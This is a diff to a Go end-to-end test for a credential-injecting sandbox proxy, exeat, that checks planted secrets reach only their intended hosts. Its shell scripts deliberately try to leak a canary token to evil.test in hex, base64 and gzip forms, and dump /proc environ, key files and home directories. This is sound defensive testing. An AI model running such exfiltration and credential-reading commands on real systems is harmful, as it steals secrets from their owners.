@@ -3,166 +3,206 @@
 package e2e
 
 import (
-	"compress/gzip"
 	"crypto/rand"
-	"crypto/rsa"
-	"crypto/x509"
-	"encoding/base64"
-	"encoding/hex"
-	"encoding/pem"
 	"fmt"
-	"net/http"
-	"net/url"
-	"slices"
+	"regexp"
 	"strings"
 	"testing"
 
-	"github.com/coder/websocket"
-
+	"github.com/exeat/exeat/internal/audit"
 	"github.com/exeat/exeat/internal/lab"
 )
 
-// planted is in every secret of the test below, after the name of the one host that may see it.
-const planted = "PlantedSecret0123456789"
+// The steps share one Vault and one serve, and each leaves them to the next. They
+// check that what they meant to happen did. The search is at the end.
+func TestAPlantedSecretIsFoundAtItsOriginAndNowhereElse(t *testing.T) {
+	p := newPlot(t)
+	pod, forgedPod := p.vault.KubernetesRole("gateway", `"token_ttl": 4, "token_max_ttl": 8`)
+	p.Write("../keys/pod", p.track("the pod's token", pod, "keys/pod", atVault))
+	p.Write("../keys/forged", p.track("a forged token", forgedPod, "keys/forged", atVault))
+	p.serve()
+	served := p.startTask("served")
+	p.useBriefLeases(served)
 
-const plantedPolicy = `version: 1
-canaries: [NPM_TOKEN]
-services:
-  env: {hosts: [env.test], allow: &all [ANY /**], credential: {placeholder: T_env, from: {env: KEY_env}}}
-  file: {hosts: [file.test], allow: *all, credential: {placeholder: T_file, from: {file: ../file-key}}}
-  kv: {hosts: [kv.test], allow: *all, credential: {placeholder: T_kv, from: {vault: secret/planted, field: kv}}}
-  leased: {hosts: [leased.test], allow: *all, credential: {placeholder: T_leased, from: {vault: pki/issue/short, write: {common_name: a.test}, field: serial_number}}}
-  socket: {hosts: [socket.test], allow: [WS /**], credential: {placeholder: T_socket, from: {env: KEY_socket}}}
-  oauth:
-    hosts: [oauth.test]
-    allow: *all
-    credential: {placeholder: T_oauth, from: {oauth2: {token_url: "https://login.test/token", client_id: c, client_secret: {env: KEY_login}, client_auth: body}}}
-  app:
-    hosts: [app.test]
-    allow: *all
-    credential: {placeholder: T_app, from: {github_app: {app_id: 1, key: {file: ../app.pem}, repositories: [a/b], permissions: {contents: read}, api_url: "https://hub.test"}}}
-  aws: {hosts: [aws.test], allow: *all, credential: {placeholder: AWS_ACCESS_KEY_ID, from: {env: REAL_SECRET_ACCESS_KEY}, as: sigv4}}
-  query: {hosts: [query.test, untrusted.test, "query.test:81", private.test], allow: *all, credential: {placeholder: T_query, from: {env: KEY_query}, as: {query: key}}}
-  broken: {hosts: [broken.test], allow: *all, credential: {always: true, from: {vault: secret/planted, field: broken}}}
-  late: {hosts: [late.test], allow: *all, credential: {always: true, from: {vault: secret/planted, field: late}}}
-  other: {hosts: [other.test], allow: *all}
+	p.runWithEachLogin()
+	p.checkUse("served", p.as(served, "version=--http1.1\n"+p.ownKeys()+useEverything), "work/served/env")
+	p.noteEverywhereElse()
+	p.outliveTheLogin(served)
+	p.rotateTheCA(served)
+	p.endWhileSealed(served)
+	p.loseVault()
+	p.noteWhatIsLeft()
+
+	p.trackWhatVaultChose()
+	for _, path := range []string{
+		"auth/approle/login", "auth/jwt/login", "auth/kubernetes/login", "auth/token/create", "auth/token/create/task", "auth/token/create/app",
+		"auth/token/create/brief", "pki/issue/short", "identity/oidc/token/api", "database/creds/app", "database/creds/brief",
+	} {
+		if p.tracked(path) == nil {
+			t.Errorf("nothing came from %s", path)
+		}
+	}
+	if user := lab.UserOf(p.newest("identity/oidc/token/api")); user != "ada" {
+		t.Errorf("the identity token of serve is for %q", user)
+	}
+	if named, all := p.front.Count(namespace+" /v1/"), p.front.Count(""); named != all {
+		t.Errorf("%d of %d calls to Vault name the namespace", named, all)
+	}
+	p.check(t, planted, "hvs.", "PRIVATE KEY")
+}
+
+// client begins each script in a sandbox. "ask NAME PATHS" sends NAME's placeholder
+// to its host, and shows all that comes back.
+const client = `get() { curl -sSiN --compressed $version "$@" 2>&1; }
+ask() {
+	name=$1 url=https://$1.test/$2; shift 2
+	eval "token=\$T_$name key=\$T_${name}_SECRET"
+	case $name in
+	query) get "$url?key=$token" ;;
+	aws | sts) get --aws-sigv4 aws:amz:eu:sqs -u "$token:$key" "$url" ;;
+	*) get -H "Authorization: Bearer $token" "$@" "$url" ;;
+	esac
+}
 `
 
-// blab is an origin that gives away whatever it is sent, in every way that it can.
-func blab(w http.ResponseWriter, r *http.Request) {
-	key := strings.TrimPrefix(r.Header.Get("Authorization"), "Bearer ") + r.URL.Query().Get("key") + r.Header.Get("X-Amz-Security-Token")
-	w.Header().Set("X-Echo", key)
-	switch path := r.URL.Path; {
-	case r.Host == "login.test":
-		w.Header().Set("Content-Type", "application/json")
-		fmt.Fprintf(w, `{"access_token": "oauth%s", "token_type": "Bearer", "expires_in": 3600}`, planted)
-	case r.Host == "hub.test" && r.Method == http.MethodPost:
-		w.WriteHeader(http.StatusCreated)
-		fmt.Fprintf(w, `{"token": "app%s", "expires_at": "2999-01-01T00:00:00Z", "permissions": {"contents": "read"}, "repository_selection": "selected"}`, planted)
-	case r.Host == "hub.test" && r.Method == http.MethodDelete:
-		w.WriteHeader(http.StatusNoContent)
-	case r.Host == "hub.test":
-		fmt.Fprint(w, `{"id": 7}`)
-	case r.Host == "socket.test":
-		if socket, err := websocket.Accept(w, r, nil); err == nil {
-			_ = socket.Write(r.Context(), websocket.MessageText, []byte("frame: "+key))
-			_ = socket.CloseNow()
-		}
-	case path == "/token":
-		fmt.Fprintf(w, `{"token": "issued%s"}`, planted)
-	case path == "/away":
-		http.Redirect(w, r, "https://evil.test/"+key, http.StatusFound)
-	case path == "/packed":
-		w.Header().Set("Content-Encoding", "gzip")
-		packer := gzip.NewWriter(w)
-		fmt.Fprint(packer, key)
-		_ = packer.Close()
-	default:
-		w.WriteHeader(http.StatusEarlyHints)
-		w.Header().Set(http.TrailerPrefix+"Echo", key)
-		for _, c := range fmt.Sprintln(key, url.QueryEscape(key), hex.EncodeToString([]byte(key)), base64.StdEncoding.EncodeToString([]byte(key))) {
-			fmt.Fprintf(w, "%c", c)
-			w.(http.Flusher).Flush()
-		}
-		if path == "/cut" {
-			fmt.Fprint(w, key[:len(key)-1])
-			w.(http.Flusher).Flush()
-			panic(http.ErrAbortHandler)
-		}
-	}
+// echoing are the services whose hosts give their secrets away.
+const echoing = "env file kv own pki child identity db client refresh bearer app aws sts query registry"
+
+// useEverything has each host echo in each way, and then tries all that is refused.
+const useEverything = `issued=$(ask registry token); echo "$issued"
+T_registry=$(echo "$issued" | sed -n 's/.*"token": *"\([^"]*\)".*/\1/p')
+for service in ` + echoing + `; do ask $service '{echo,gzip,deflate,br,zstd,away,cut}'; done
+ask env socket --http1.1 -H 'Connection: Upgrade' -H 'Upgrade: websocket' -H 'Sec-WebSocket-Version: 13' -H 'Sec-WebSocket-Key: MDEyMzQ1Njc4OWFiY2RlZg=='
+get 'https://env.test/{gzip,deflate,br,zstd}'
+get -H "Authorization: Bearer $T_env" https://other.test/echo
+get "https://{untrusted.test,query.test:81,private.test}/?key=$T_query"
+ask broken ''; ask refused ''
+
+for header in 'Authorization: Bearer ' 'X-Api-Key: ' 'Cookie: id='; do get -H "$header$FOREIGN" https://env.test/foreign; done
+get "https://env.test/foreign?api_key=$FOREIGN" "https://query.test/foreign?key=$FOREIGN" "https://aws.test/foreign?X-Amz-Credential=$FOREIGN"
+get -H "X-Api-Key: $FOREIGN" https://lax.test/foreign
+
+echo "canary: $NPM_TOKEN"
+hex=$(printf %s $NPM_TOKEN | od -An -v -tx1 | tr -d ' \n')
+get https://env.test/$NPM_TOKEN "https://other.test/?$hex" https://$(echo $NPM_TOKEN | cut -c5-28).evil.test/
+get -H "X-Note: $(printf x%s $NPM_TOKEN | base64)" https://other.test/
+get -d "$NPM_TOKEN" https://other.test/
+echo $NPM_TOKEN | gzip | get -H 'Content-Encoding: gzip' -H 'Content-Type: text/plain' --data-binary @- https://other.test/
+get -d "$SHAPED" https://strict.test/
+`
+
+// ownKeys are variables with what the sandbox has brought along.
+func (p *plot) ownKeys() string {
+	return fmt.Sprintf("FOREIGN=%s SHAPED=%s\n", p.track("a foreign key", rand.Text(), sandbox, "lax.test"), p.track("a key by its shape", "AKIA"+rand.Text()[:16], sandbox)) +
+		"echo $FOREIGN $SHAPED\n"
 }
 
-func TestAPlantedSecretIsFoundAtItsOriginAndNowhereElse(t *testing.T) {
-	for name, fault := range map[string]func(*lab.Vault){
-		"down":   func(v *lab.Vault) { v.Stop() },
-		"sealed": func(v *lab.Vault) { v.Seal() },
-		"slow":   func(v *lab.Vault) { v.Freeze() },
-	} {
-		t.Run("with Vault "+name, func(t *testing.T) { plantAndSearch(t, fault) })
+// checkUse checks that useEverything did, in one task, all that it sets out to.
+// Variables are the files that have the task's.
+func (p *plot) checkUse(task, out string, variables ...string) {
+	t := p.t
+	shown := map[string]bool{}
+	for _, found := range regexp.MustCompile(`(\w+)\.test ([\w+]+): .{0,3}X{16}`).FindAllStringSubmatch(out, -1) {
+		shown[found[1]+" "+found[2]] = true
 	}
-}
-
-func plantAndSearch(t *testing.T, fault func(*lab.Vault)) {
-	l := site.New(t, lab.Ordinary)
-	vault := useVault(t, l)
-	vault.Post("secret/data/planted", fmt.Sprintf(`{"data": {"kv": "kv%s", "broken": "two\nlines%[1]s", "late": "late%[1]s"}}`, planted))
-	appKey, _ := rsa.GenerateKey(rand.Reader, 2048)
-	appPEM := string(pem.EncodeToMemory(&pem.Block{Type: "RSA PRIVATE KEY", Bytes: x509.MarshalPKCS1PrivateKey(appKey)}))
-	l.Write("../app.pem", appPEM)
-	l.Write("../file-key", "file"+planted)
-	l.Write("policy.yaml", plantedPolicy)
-	l.Env = append(l.Env, "KEY_env=env"+planted, "KEY_query=query"+planted, "KEY_socket=socket"+planted, "KEY_login=login"+planted,
-		"REAL_SECRET_ACCESS_KEY=nobody"+planted, "REAL_ACCESS_KEY_ID=ASIAREALREALREALREAL", "REAL_SESSION_TOKEN=aws"+planted)
-	l.Handle(http.HandlerFunc(blab))
-	has(t, l.Sh(125, "exeat run --policy policy.yaml --read ../app.pem -- true"), "holds a secret")
-
-	p := startPaused(t, l, "--policy policy.yaml --env '*'", `get="curl -sS -v --compressed"
-		for path in echo packed away token cut; do
-			for host in env file kv leased oauth app; do
-				eval token=\$T_$host
-				$get -H "Authorization: Bearer $token" https://$host.test/$path https://other.test/
-			done
-			$get "https://query.test/$path?key=$T_query"
-			$get --aws-sigv4 aws:amz:eu:s3 -u "$AWS_ACCESS_KEY_ID:$AWS_SECRET_ACCESS_KEY" https://aws.test/$path
-		done
-		$get --http1.1 -m 10 -H "Authorization: Bearer $T_socket" -H 'Connection: Upgrade' -H 'Upgrade: websocket' \
-			-H 'Sec-WebSocket-Version: 13' -H 'Sec-WebSocket-Key: MDEyMzQ1Njc4OWFiY2RlZg==' https://socket.test/
-		for host in untrusted.test query.test:81 private.test; do $get "https://$host/?key=$T_query"; done
-		$get https://broken.test/ https://env.test/$NPM_TOKEN "https://env.test/?api_key=mine"`+pause+`
-		$get https://late.test/; $get -H "Authorization: Bearer $T_kv" https://kv.test/still
-		env; cat /proc/[0-9]*/environ; grep -rsa Planted ~ . .. /tmp /run`)
-	fault(vault)
-	out := resume(l, p)
-	has(t, out, "redirect_denied", "upstream_tls", "upstream_unreachable", "private_address", "credential_unavailable", "secret_in_request", "foreign_credential", "< x-echo: XXXX", "frame: XXXX")
-
-	everywhere := out + l.Sh(0, "exeat task list --json; exeat check policy.yaml; find . "+l.State+" -type f -exec cat {} +")
-	lacks(t, everywhere, planted[:12], hex.EncodeToString([]byte(planted[:12])), lab.VaultToken, "ASIAREAL", strings.Split(appPEM, "\n")[2])
-	for offset := range 3 {
-		lacks(t, everywhere, base64.StdEncoding.EncodeToString([]byte(planted[offset:][:12])))
-	}
-	// Vault chooses the leased secret, so its origin says what it is.
-	requests := l.Seen().Requests
-	var leased string
-	for _, r := range requests {
-		if r.Host == "leased.test" {
-			leased = strings.TrimPrefix(r.Header.Get("Authorization"), "Bearer ")
+	outcomes := map[string]int{}
+	for _, r := range p.Records() {
+		if r.Task == task {
+			outcomes[fmt.Sprint(r.Kind, " ", r.Host, r.Path, " ", r.Reason)]++
+			outcomes[fmt.Sprint(r.Kind, " ", r.Reason)]++
+			where, _, _ := strings.Cut(r.Message, " holds ")
+			outcomes[fmt.Sprint(r.Kind, " for ", where)]++
 		}
 	}
-	has(t, leased, ":")
-	lacks(t, everywhere, leased)
-	var found []string
-	for _, r := range requests {
-		if strings.Contains(fmt.Sprint(r.Target, r.Header), leased) {
-			found = append(found, "leased at "+r.Host)
+	recorded := func(times int, outcome string) {
+		if outcomes[outcome] < times {
+			t.Errorf("%s has %d records of %q, want %d", task, outcomes[outcome], outcome, times)
 		}
-		for _, name := range []string{"env", "file", "kv", "oauth", "app", "aws", "query", "nobody", "login", "late", "issued", "socket"} {
-			if strings.Contains(fmt.Sprint(r.Target, r.Header), name+planted) {
-				found = append(found, name+" at "+r.Host)
+	}
+	for service := range strings.FieldsSeq(echoing) {
+		ways := spellings("")
+		ways["header"], ways["trailer"] = "", ""
+		for way := range ways {
+			if !shown[service+" "+way] {
+				t.Errorf("%s saw no filler from %s as %s", task, service, way)
 			}
 		}
+		for coding := range packers {
+			recorded(1, "http "+service+".test/"+coding+" protocol_not_allowed")
+		}
+		recorded(1, "http "+service+".test/away redirect_denied")
+		recorded(1, "http "+service+".test/cut upstream_unreachable")
 	}
-	// GitHub is shown its own token once more, to revoke it.
-	same(t, "the secrets", slices.Compact(slices.Sorted(slices.Values(found))),
-		"app at app.test", "app at hub.test", "aws at aws.test", "env at env.test", "file at file.test", "kv at kv.test",
-		"leased at leased.test", "oauth at oauth.test", "query at query.test", "socket at socket.test")
+	for coding := range packers {
+		has(t, out, "env.test unpacked "+coding+":  more more")
+	}
+	has(t, out, "frame: XXXX", "hello from lax.test/foreign")
+	lacks(t, out, "HTTP/2 103", "HTTP/1.1 103")
+	for _, outcome := range []string{
+		"untrusted.test/ upstream_tls", "query.test/ upstream_unreachable", "private.test/ private_address",
+		"broken.test/ credential_unavailable", "refused.test/ credential_unavailable", "strict.test/ secret_in_request",
+	} {
+		recorded(1, "http "+outcome)
+	}
+	recorded(6, "http foreign_credential")
+	for where, times := range map[string]int{"the host's name": 1, "the URL": 2, "a header": 1, "the body": 3} {
+		recorded(times, "alert for "+where)
+	}
+	_, canary, _ := strings.Cut(out, "canary: ")
+	canary, _, _ = strings.Cut(canary, "\n")
+	p.track("the canary of "+task, canary, append(variables, sandbox)...)
+}
+
+// lookAround shows all that a sandbox can read.
+const lookAround = `env; cat /proc/[0-9]*/environ /proc/[0-9]*/cmdline ../keys/* "$STATE"/*; find ~ .. /run /tmp -type f -size -256k -exec cat {} +; true`
+
+// runWithEachLogin has the first task use everything, and the others one secret.
+func (p *plot) runWithEachLogin() {
+	t := p.t
+	signed, _ := p.vault.JWTRole("jwt", "gateway", `"token_ttl": "1h"`)
+	token := p.vault.Post("auth/token/create", `{"policies": ["gateway"], "no_default_policy": true}`).Auth.ClientToken
+	p.Write("../keys/jwt", p.track("the JWT", signed, "keys/jwt", atVault))
+	run := func(login, script string) *lab.Process {
+		return p.Start(login+` --policy policy.yaml --env '*' -- sh -c "$1"`, client+"STATE="+p.State+"\n"+script+"\n"+lookAround)
+	}
+	const asGateway = "exeat run --vault-role gateway --vault-auth "
+	p.Write("../keys/id", p.track("the secret ID", p.vault.AppRole("gateway", `"token_ttl": "1h"`), "keys/id", atVault))
+	p.Write("../keys/token", p.track("the operator's token", token, "keys/token", atVault))
+	boxed := run("EXEAT_VAULT_SECRET=$(cat ../keys/id) "+asGateway+"approle --id boxed", p.ownKeys()+useEverything)
+	for login, want := range map[string]string{
+		"VAULT_TOKEN=$(cat ../keys/token) exeat run":                "hello from kv.test",
+		asGateway + "jwt --vault-secret-file ../keys/jwt":           "hello from kv.test",
+		asGateway + "kubernetes --vault-secret-file ../keys/pod":    "hello from kv.test",
+		asGateway + "jwt --vault-secret-file ../keys/forged":        "credential_unavailable",
+		asGateway + "jwt --vault-secret-file $(cat ../keys/forged)": "check --vault-secret-file",
+		"VAULT_TOKEN=x exeat run --read ../keys/app.pem":            "holds a secret",
+	} {
+		process := run(login, "ask kv hello")
+		process.Finish()
+		has(t, p.note(sandbox, process.Output()), want)
+	}
+	if boxed.Finish() != 0 {
+		t.Errorf("run ended with:\n%s", boxed.Output())
+	}
+	p.checkUse("boxed", p.note(sandbox, boxed.Output()))
+	has(t, boxed.Output(), "T_env=", "canaries: [NPM_TOKEN]")
+	p.checkRevoked("boxed")
+	p.noteWhatIsLeft()
+}
+
+// checkRevoked is for when the only task that holds leases of an hour has ended.
+func (p *plot) checkRevoked(task string) {
+	p.trackWhatVaultChose()
+	child := p.newest("auth/token/create/app")
+	lab.Await(p.t, "the leases of "+task+" to go", func() bool {
+		return !p.vault.Alive(child) && !strings.Contains(p.db.LeasedRoles(), "-app-") && p.vault.Leases("pki/issue/short")+p.vault.Leases("aws/sts/app") == 0
+	})
+	var revoked []string
+	for _, r := range p.Records() {
+		if r.Task == task && r.Kind == audit.Lease && r.Operation == "revoke" && r.Message == "" {
+			revoked = append(revoked, r.Credential)
+		}
+	}
+	// The first revocation at the OAuth2 server is refused, and has to be tried again.
+	has(p.t, fmt.Sprint(revoked), "T_client", "T_app")
 }
